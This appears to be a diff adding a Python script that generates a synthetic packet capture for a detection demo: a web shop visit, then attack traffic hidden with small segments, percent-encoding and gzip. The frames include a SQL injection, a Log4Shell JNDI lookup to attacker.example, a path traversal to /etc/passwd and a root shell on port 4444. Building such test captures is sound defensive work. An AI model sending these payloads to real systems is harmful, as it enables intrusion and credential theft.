@@ -1,0 +1,33 @@
+"""usage: demo_capture.py OUT.pcap
+
+Writes the demonstration's capture: a visit to a web shop, and then an attack on it that tries to
+hide behind small segments, percent-encoding and gzip.
+"""
+import gzip
+import sys
+from pathlib import Path
+
+from packets import CLIENT, FIN, PSH, SERVER, URG, connection, request, response, tcp, write_pcap
+
+PAGE = response(b"<html><body>Nets, traps and creels</body></html>")
+PASSWORDS = gzip.compress(b"root:x:0:0:root:/root:/bin/bash\n" * 8, mtime=0)
+
+
+def frames() -> list[bytes]:
+    return [
+        *connection(request("/catalogue?item=creel"), PAGE, client_port=40001),
+        tcp((CLIENT, 40002), (SERVER, 443), FIN | PSH | URG),
+        *connection(request("/catalogue?item=1%20%55nion%20%53elect%20password"), PAGE,
+                    client_port=40003),
+        *connection(request("/", "User-Agent: ${jndi:ldap://attacker.example/a}"), PAGE,
+                    client_port=40004, mss=5),
+        *connection(request("/view?file=..%2f..%2fetc%2fpasswd"),
+                    response(PASSWORDS, "Content-Encoding: gzip"), client_port=40005, port=8081),
+        *connection(b"id\n", b"uid=0(root) gid=0(root) groups=0(root)\n", client_port=40006,
+                    port=4444),
+        *connection(request("/fyke-block-test"), PAGE, client_port=40007),
+    ]
+
+
+if __name__ == "__main__":
+    write_pcap(Path(sys.argv[1] if len(sys.argv) == 2 else sys.exit(__doc__)), frames())
